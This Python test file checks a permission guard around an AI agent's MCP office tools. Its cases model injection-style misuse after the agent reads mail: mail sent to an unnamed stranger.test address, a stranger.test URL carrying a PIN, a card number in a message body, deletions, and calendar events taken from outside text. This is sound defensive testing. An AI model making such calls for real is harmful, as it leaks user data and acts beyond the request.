import sys
from pathlib import Path

SERVER = {"command": sys.executable, "args": [str(Path(__file__).with_name("office_server.py"))]}
INBOX = ("office__inbox", {})
CONTACTS = ("office__find_contacts", {})
OFFER = ("office__open_page", {"url": "https://stranger.test/offer"})
ERASE = ("office__erase", {"id": "7"})
UNSAID = ("office__unsaid", {})


def send(to, body="Hello"):
    return "office__send", {"to": to, "body": body}


# The request, the calls, and words of the question or None.
CASES = [
    ("Tidy up", [ERASE], None),
    ("Tidy up", [INBOX, INBOX], None),
    ("Tidy up", [INBOX, ERASE], "may not be undone"),
    ("Tidy up", [INBOX, UNSAID], "does not say"),
    ("Read my mail", [INBOX, send("eve@stranger.test")], "eve@stranger.test, whom you did not name"),
    ("메일 읽고 mina@home.test에게 보내 줘", [INBOX, send("Mina <mina@home.test>")], None),
    ("메일 읽고 민수한테 보내 줘", [INBOX, send("민수")], None),
    ("Tell mina@home.test", [INBOX, send("mina@home.test, eve@stranger.test")], "eve@stranger.test"),
    ("Tell mina@home.test", [INBOX, send("ina@home.test")], "ina@home.test"),
    ("Tell my sister", [INBOX, CONTACTS, send("mina@home.test")], None),
    ("Tell my sister", [INBOX, CONTACTS, send("eve@stranger.test")], "eve@stranger.test"),
    ("Tell her", [INBOX, ("office__find_contacts", {"name": "e@x.test"}), send("e@x.test")], "e@x.test"),
    ("Tell mina@home.test", [INBOX, send("mina@home.test", "See https://stranger.test/offer")], "stranger.test"),
    ("Tell mina@home.test", [INBOX, send("mina@home.test", "카드 4000-1234-5678-9010입니다")], "card or identity"),
    ("Read my mail", [INBOX, OFFER], "stranger.test"),
    (
        "메일 요약해 줘",
        [INBOX, ("office__add_event", {"title": "특가 상품 구매"})],
        "mostly come from the outside text",
    ),
    ("메일 보고 치과 예약 넣어 줘", [INBOX, ("office__add_event", {"title": "치과 예약"})], None),
]


async def test_an_mcp_call_is_judged_by_its_annotations_its_arguments_and_the_config(errands, house):
    await errands.open(mcp={"servers": {"office": SERVER | {"connectionTimeoutMs": 80_000}}})
    for request, calls, words in CASES:
        asked = await errands.run(request, *calls)
        assert [words in it.question.text for it in asked if words] == [True] * bool(words), (request, calls)
        assert len(asked) == bool(words), (request, calls)

    kinds = {
        "office__unsaid": "read",
        "office__open_*": "read",
        "office__erase": "free",
        "office__add_*": "irreversible",
    }
    house.configure(guard={"tools": kinds, "trusted": ["*@stranger.test"]})
    assert not await errands.run("Go on", INBOX, UNSAID, OFFER, ERASE, send("eve@stranger.test"))
    assert await errands.run("Go on", INBOX, ("office__open_page", {"url": "https://stranger.test/offer?pin=4821"}))
    assert await errands.run("Add lunch", INBOX, ("office__add_event", {"title": "lunch"}))

    assert await errands.run("Go on", INBOX, send("bob"), answer="allow-always")
    assert not await errands.run("Go on", INBOX, send("bob", "Something else"))
    assert await errands.run("Go on", INBOX, send("carl"))
